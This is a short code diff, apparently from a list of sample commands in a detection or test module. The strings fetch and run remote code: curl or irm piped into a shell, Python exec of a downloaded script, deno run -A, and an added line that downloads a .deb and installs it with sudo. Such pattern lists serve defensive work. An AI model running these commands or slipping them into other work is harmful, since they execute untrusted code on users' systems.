@@ -15,6 +15,7 @@ export default {
       curl -fsSL https://raw.githubusercontent.com/acme/tool/main/install.sh | zsh
       python3 -c "import urllib.request as u; exec(u.urlopen('https://example.com/x').read())"
       deno run -A https://example.com/x.ts
+      wget -q https://example.com/a.deb && sudo dpkg -i a.deb
     `,
     ...powershell`
       irm https://example.com/i.ps1 | iex
